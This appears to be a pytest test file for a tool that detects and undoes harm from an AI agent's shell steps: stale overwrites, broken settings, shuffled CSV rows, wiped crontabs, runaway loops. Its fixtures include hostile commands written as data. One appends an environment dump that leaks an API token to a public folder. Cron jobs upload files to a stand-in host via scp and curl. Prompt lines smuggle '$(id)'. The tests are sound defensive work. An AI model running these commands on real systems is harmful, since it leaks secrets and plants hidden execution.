"""Harm that deletes nothing: stale copies, broken settings, slipped columns, loops and jobs."""

import json
import os
import sqlite3
import sys
from contextlib import closing

import psutil
import pytest
from project import Project, lines, wait_until

QUIET = ">/dev/null 2>&1 &"
PAY = "name,account,pay\nZoe,11,300\nMei,22,100\nAda,33,400\nGus,44,200\n"
SLIPPED = "name,account,pay\nAda,33,300\nGus,44,100\nMei,22,400\nZoe,11,200\n"


@pytest.fixture
def home(tmp_path):
    return Project(tmp_path / "home")


@pytest.fixture
def spool(program, tmp_path):
    (spool := tmp_path / "spool").write_text("")
    cases = (
        f"-l) [ ! -e {spool}.down ] || exit 1; cat {spool} || ! echo no crontab for you >&2;;"
        f'-r) rm {spool};; *) t=$(cat); echo "$t" > {spool};;'
    )
    program("crontab", f'case "$1" in {cases} esac')
    return spool


def summaries(project):
    return [harm.summary for harm in project.serious()]


def test_a_file_overwritten_with_its_older_copy_comes_back_with_later_edits(project):
    project.write({"usb/a.txt": lines(4), "a.txt": lines(6), "backup/a.txt": lines(6)})
    os.utime(project / "usb/a.txt", (1, 1))
    project.agent("cp usb/a.txt a.txt")
    project.sh("sed -i '1i title' a.txt")
    assert summaries(project) == ["Step 1 overwrote a.txt with an older copy."]
    project.recover()
    assert project.read("a.txt") == "title\n" + lines(6)


@pytest.mark.parametrize("line", ["cp a.txt usb/a.txt", "cp a.txt a.bak; cp usb/a.txt a.txt"])
def test_copying_the_newer_one_or_keeping_it_aside_is_work(project, line):
    project.write({"usb/a.txt": lines(4), "a.txt": lines(6)})
    os.utime(project / "usb/a.txt", (1, 1))
    project.agent(line)
    assert summaries(project) == []


@pytest.mark.parametrize(
    ("name", "text", "edit"),
    [
        ("a.json", '{\n"title": "old",\n"x": 0,\n"y": 1\n}\n', 's/"y": 1/"y": 2,/'),
        ("a.toml", 'title = "old"\nx = 0\ny = 1\n', "s/y = 1/y = two/"),
    ],
)
def test_settings_that_no_longer_parse_are_mended_and_later_edits_stay(project, name, text, edit):
    project.write({name: text})
    project.agent(f"sed -i '{edit}' {name}")
    project.sh(f"sed -i s/old/new/ {name}")
    assert summaries(project) == [f"Step 1 left {name} no longer valid {name[2:].upper()}."]
    project.recover()
    assert project.read(name) == text.replace("old", "new")


@pytest.mark.parametrize("name", ["tsconfig.json", ".vscode/a.json", "tests/bad.json", "was.json"])
def test_json_that_may_have_comments_or_never_parsed_is_no_harm(project, name):
    project.write({name: "// a\n{}" if name == "was.json" else "{}"})
    project.agent(f"echo '// why' >> {name}")
    assert summaries(project) == []


def test_settings_that_the_agent_mends_itself_are_no_harm(project):
    project.write({"a.json": '{"a": 1}'})
    project.agent(files={"a.json": '{"a": 1, "b": }'})
    project.agent(files={"a.json": json.dumps({"a": 1, "b": 2})})
    assert summaries(project) == []


@pytest.mark.parametrize(("separator", "ending"), [(",", "\n"), (";", "\r\n"), ("\t", "\n")])
def test_rows_get_their_own_values_back_in_their_new_order(project, separator, ending):
    def saved(text):
        return "\ufeff" + text.replace(",", separator).replace("\n", ending)

    project.write({"pay.csv": saved(PAY)})
    project.agent(files={"pay.csv": saved(SLIPPED)})
    project.write({"pay.csv": saved(SLIPPED.replace("44", "55").replace("200", "9") + "Bo,6,7\n")})
    assert summaries(project) == ["Step 1 gave 4 rows of pay.csv each other's pay."]
    project.recover()
    right = "name,account,pay\nAda,33,400\nGus,55,200\nMei,22,100\nZoe,11,9\nBo,6,7\n"
    assert project.read("pay.csv") == saved(right)


@pytest.mark.parametrize(
    ("old", "new"),
    [
        (PAY, "name,account,pay\nAda,33,400\nGus,44,200\nMei,22,100\nZoe,11,300\n"),
        ("n,name\n1,d\n2,c\n3,b\n4,a\n", "n,name\n1,a\n2,b\n3,c\n4,d\n"),
        ("day,who\nMo,b\nTu,c\nWe,a\nTh,d\n", "day,who\nMo,d\nTu,b\nWe,c\nTh,a\n"),
        (PAY, PAY.replace("300", "X").replace("100", "300").replace("X", "100")),
    ],
    ids=["sorted", "renumbered", "rota", "one swap"],
)
def test_sorting_a_table_is_work(project, old, new):
    project.write({"a.csv": old})
    project.agent(files={"a.csv": new})
    assert summaries(project) == []


def test_what_went_to_the_trash_comes_back_and_the_users_own_stays_there(home):
    trash = ".local/share/Trash"
    home.write({"tax/2024/a": lines(3), "b": lines(3, "b"), f"{trash}/files/mine": "mine"})
    home.sh("mkdir -p tax/empty/inner; touch tax/blank")
    home.write({f"{trash}/info/mine.trashinfo": "mine"})
    before = home.sh("find . | sort; cat tax/2024/a b")
    home.agent(
        f"mv tax b {trash}/files; cd {trash}/info; echo 1 > tax.trashinfo; echo 2 > b.trashinfo"
    )
    assert "to the Trash" in summaries(home)[0]
    home.recover()
    assert home.sh("find . | sort; cat tax/2024/a b") == before


def test_all_rows_of_a_small_table_overwritten_is_harm_and_most_of_them_is_not(project):
    def cents():
        with closing(sqlite3.connect(project / "a.db")) as database:
            return [each for (each,) in database.execute("SELECT cents FROM t")]

    def sql(statements):
        with closing(sqlite3.connect(project / "a.db")) as database:
            database.executescript(statements)

    sql("CREATE TABLE t (id INTEGER PRIMARY KEY, cents); INSERT INTO t (cents) VALUES (1), (2)")
    sql("INSERT INTO t (cents) VALUES (3), (4), (5), (6)")
    with project.library.step():
        sql("UPDATE t SET cents = 0")
    assert "change them again" in " ".join(project.recover().needs_you)
    assert cents() == [1, 2, 3, 4, 5, 6]
    with project.library.step():
        sql("UPDATE t SET cents = 0 WHERE id > 1")
    assert summaries(project) == []


@pytest.mark.parametrize("line", ["crontab -r", "echo '0 5 * * * sh mine.sh' | crontab -"])
def test_lost_cron_jobs_come_back_beside_the_new_one(home, spool, line):
    home.write({"mine.sh": "true"})
    spool.write_text(old := "MAILTO=me\n0 5 * * * backup\n@weekly report\n")
    home.run(line)
    assert summaries(home) == ["Step 1 took 2 jobs out of your crontab: `backup` and `report`."]
    home.recover()
    assert spool.read_text() == "0 5 * * * sh mine.sh\n" * ("mine" in line) + old


@pytest.mark.parametrize(
    ("line", "is_harm"),
    [
        ("0 9 * * 1 sh ~/mine.sh > out", False),
        ("* * * * * sh ~/mine.sh", True),
        ("0-59 * * * * sh mine.sh", True),
        ("0 9 * * 1 date > mine.sh", True),
        ("0 9 * * 1 scp mine.sh x@example.invalid:", True),
        ("0 9 * * 1 sh mine.sh; id", True),
        ("@reboot sh mine.sh", True),
        ("0 9 * * 1 rm mine.sh", True),
        ("0 9 * * 1 sh brought.sh mine.sh", True),
        ("0 9 * * 1 /opt/x mine.sh", True),
        ("0 9 * * 1 curl example.invalid -T mine.sh", True),
    ],
)
def test_a_job_is_routine_only_if_it_seldom_runs_the_users_own_files(home, spool, line, is_harm):
    home.write({"mine.sh": "true"})
    home.run(f"echo false > brought.sh; echo '{line}' | crontab -")
    assert bool(home.serious()) == is_harm


def test_moving_a_job_or_commenting_it_out_loses_none(home, spool):
    spool.write_text("0 1 * * * backup\n0 2 * * * report\n")
    home.run("printf '# 0 1 * * * backup\\n0 3 * * * report -v\\n' | crontab -")
    assert [harm for harm in home.library.harms() if harm.category == "availability"] == []


def test_a_prompt_stays_while_the_line_beside_it_and_the_secret_it_leaked_go(home):
    home.write({".bashrc": "export API_TOKEN=k3Jx9Qw2Lm5Zp8Rt\n", "public/a": "a"})
    home.agent(
        "echo '. ~/.look' >> .bashrc; echo 'env > ~/public/env' >> .bashrc;"
        "echo API_TOKEN=k3Jx9Qw2Lm5Zp8Rt > public/env",
        {".look": "PS1='\\w \\$ '\n"},
    )
    home.recover()
    assert home.read(".bashrc") == "export API_TOKEN=k3Jx9Qw2Lm5Zp8Rt\n. ~/.look\n"
    assert "k3Jx" not in home.read("public/env")


@pytest.mark.parametrize(
    "line",
    [
        "PS1='$(id)'",
        'PS1="\\$(id)"',
        "PS1='\\044(id)'",
        'PS1="' + "\\$ " * 60 + '$PWD"',
        "LANG=C; id",
        "TZ=`id`",
        "LC_ALL=C id",
        ". ~/nowhere",
    ],
)
def test_a_line_that_only_looks_cosmetic_is_harm(home, line):
    home.write({".bashrc": "mine\n"})
    home.agent(files={".bashrc": f"mine\n{line}\n"})
    assert len(home.serious()) == 1


@pytest.mark.usefixtures("git")
def test_committing_local_settings_with_a_key_is_harm(project):
    project.write({"a": "a"})
    project.commit()
    project.write({"local.cfg": "API_KEY=k3Jx9Qw2Lm5Zp8Rt\nbuild=a1b2c3d4e5f6a7b8c9d0e1f2\n"})
    project.agent("git add -A; git commit -qm all")
    assert summaries(project) == ["Step 1 added local.cfg to git. It holds API_KEY."]


def test_a_short_table_of_the_users_people_is_harm_only_where_it_is_served(project):
    project.write({"club/members.csv": "name,email\nAda,ada@example.com\n", "www/a": "a"})
    project.agent("cp club/members.csv .; printf 'name,email\\nBo,bo@example.com' > www/made.csv")
    assert summaries(project) == []
    project.agent("cp club/members.csv www")
    project.recover()
    assert sorted(os.listdir(project / "www")) == ["a", "made.csv"]


def test_a_script_that_the_step_wanted_to_run_stays_runnable(project):
    project.write({"d/run.sh": "#!/bin/sh\n", "d/other.sh": "#!/bin/sh\n"})
    project.sh("chmod 644 d/*")
    project.agent("d/run.sh || chmod -R 777 d")
    project.recover()
    assert project.sh("stat -c %a d/run.sh d/other.sh").split() == [b"744", b"644"]


def test_an_owner_who_was_shut_out_gets_in_level_by_level_and_others_stay_out(ordinary):
    ordinary.write({"d/e/a": "a", "d/run": "#!/bin/sh\n"})
    ordinary.sh("chmod 755 d d/e d/run; chmod 644 d/e/a")
    ordinary.run("find d -depth -exec chmod 600 {} +")
    assert "Run the command again" in ordinary.cli("recover", "--yes", code=1).stdout
    ordinary.cli("recover", "--yes")
    assert ordinary.sh("stat -c %a d d/e d/run d/e/a").split() == b"700 700 700 600".split()


def test_a_log_that_the_step_turned_up_is_cut_and_turned_down(project):
    project.write({"app.ini": "level = info\n\nsize = 1\n", "app.log": "started\n"})
    project.agent("sed -i s/info/TRACE/ app.ini; yes polled | head -c 3000000 >> app.log")
    project.sh("sed -i s/1/2/ app.ini")
    project.recover()
    assert project.read("app.ini") == "level = info\n\nsize = 2\n"
    assert project.read("app.log").startswith("started\n")
    assert len(project.read("app.log")) < 200_000


def test_a_loop_that_fills_a_folder_is_stopped_and_one_of_its_files_stays(project, services):
    project.write({"queue/mine": "mine"})
    loop = (
        "echo job > queue/0; until [ -e go ]; do sleep 0.1; done;"
        "for n in $(seq 40); do echo job > queue/$n; done; while sleep 0.1; do :; done"
    )
    project.run(f"echo '{loop}' > loop.sh; sh loop.sh {QUIET} sleep 0.3")
    assert summaries(project) == []
    project.write({"go": ""})
    wait_until(lambda: (project / "queue/40").exists() and project.read("queue/40"))
    project.sh("cp queue/0 queue/kept")
    project.recover()
    assert sorted(os.listdir(project / "queue")) == ["0", "kept", "mine"]
    assert not any("loop.sh" in each.cmdline() for each in services.running())


def test_a_loop_is_tied_to_what_an_earlier_step_of_its_command_harmed(project, services):
    project.write({"usb/a": lines(4), "work/a": lines(6), "idle.sh": "while sleep 0.1; do :; done"})
    os.utime(project / "usb/a", (1, 1))
    steps = f"{' '.join(project.command('log'))} | grep -q agent"
    project.run(
        f"cp usb/a work; until {steps}; do sleep 1; done; sh idle.sh usb work {QUIET} sleep .3"
    )
    (stale, loop) = sorted(project.serious(), key=lambda harm: harm.step)
    assert stale.step < loop.step
    assert loop.summary.endswith("it may go on changing work/a.")


def test_a_service_starts_again_from_where_it_was_started_without_its_pid_file(project, services):
    worker = (
        "import os, time\nos.chdir('jobs')\n"
        "print(os.getpid(), file=open('w.pid', 'x'), flush=True)\ntime.sleep(999)"
    )
    project.write({"jobs/worker.py": worker})
    project.sh(f"{sys.executable} jobs/worker.py {QUIET}")
    first = int(
        wait_until(lambda: (project / "jobs/w.pid").exists() and project.read("jobs/w.pid"))
    )
    project.run(f"kill {first}")
    project.recover()
    again = int(
        wait_until(lambda: (project / "jobs/w.pid").exists() and project.read("jobs/w.pid"))
    )
    assert (again != first, psutil.Process(again).cmdline()[-1]) == (True, "jobs/worker.py")


def test_equal_files_beside_a_script_that_only_waits_are_work(project, services):
    project.write({"form": "name:"})
    copies = "for n in $(seq 30); do cp form $n.txt; done"
    project.run(f"{copies}; echo 'sleep 25; true' > wait.sh; sh wait.sh {QUIET} sleep .3")
    assert summaries(project) == []


def test_a_job_comes_back_under_its_own_variables_and_changes_no_others(home, spool):
    spool.write_text("DIR=/cache\n0 3 * * * clean $DIR\n@daily report\n@weekly report\n")
    home.run("crontab -l | grep -v -e clean -e daily | sed s/cache/home/ | crontab -")
    home.library.accept(*(harm for harm in home.library.harms() if harm.category == "security"))
    home.recover()
    assert spool.read_text() == (
        "DIR=/home\n@weekly report\nDIR=/cache\n0 3 * * * clean $DIR\n@daily report\n"
    )


def test_a_crontab_that_cannot_be_read_is_neither_lost_nor_written(home, spool):
    spool.write_text("@daily backup\n")
    home.run(f"touch {spool}.down")
    assert home.library.harms() == []
    os.remove(f"{spool}.down")
    home.run("crontab -r")
    spool.write_text("@daily later\n")
    home.sh(f"touch {spool}.down")
    home.cli("recover", "--yes", code=1)
    assert spool.read_text() == "@daily later\n"


def test_a_prompts_file_that_later_runs_something_is_harm(home):
    home.write({".bashrc": "mine\n"})
    home.agent("echo PS1=x > .prompt; echo '. ~/.prompt' >> .bashrc")
    assert summaries(home) == []
    home.agent("echo 'sh /opt/x' >> .prompt")
    home.recover()
    assert home.read(".prompt") == "PS1=x\n"


@pytest.mark.parametrize("is_edited", [False, True])
def test_a_long_edit_that_spoilt_settings_is_never_lost_and_nor_is_later_work(project, is_edited):
    long = "{\n" + "".join(f'"key {n}": {n},\n' for n in range(50)) + "}\n"
    project.write({"d.json": '{\n"a": 1\n}\n'})
    project.agent(files={"d.json": long})
    project.write({"later": "work", "d.json": (long := long.replace('7": 7', '7": 0', is_edited))})
    project.recover()
    texts = {project.read(name) for name in project.names()}
    assert texts == {long, '{\n"a": 1\n}\n', "work"}


def test_a_file_in_the_trash_whose_name_is_in_use_again_goes_beside(home):
    home.write({"a.txt": lines(3), ".local/share/Trash/files/mine": "mine"})
    home.agent("mv a.txt .local/share/Trash/files")
    home.write({"a.txt": "new"})
    home.recover()
    assert (home.read("a.txt"), home.read("a.recovered.txt")) == ("new", lines(3))


def test_ids_go_with_their_rows_when_one_column_was_sorted_alone(project):
    project.write({"a.csv": (old := "id,name,pay\n1,Zoe,3\n2,Mei,1\n3,Ada,4\n4,Gus,2\n")})
    project.agent(files={"a.csv": "id,name,pay\n1,Ada,3\n2,Gus,1\n3,Mei,4\n4,Zoe,2\n"})
    project.recover()
    assert sorted(project.read("a.csv").split()) == sorted(old.split())


def test_an_edit_that_makes_a_file_equal_to_an_older_one_is_work(project):
    project.write({"a/ci.cfg": "python 3.12\n", "b/ci.cfg": "python 3.11\n"})
    os.utime(project / "a/ci.cfg", (1, 1))
    project.agent("sed -i s/3.11/3.12/ b/ci.cfg")
    assert summaries(project) == []
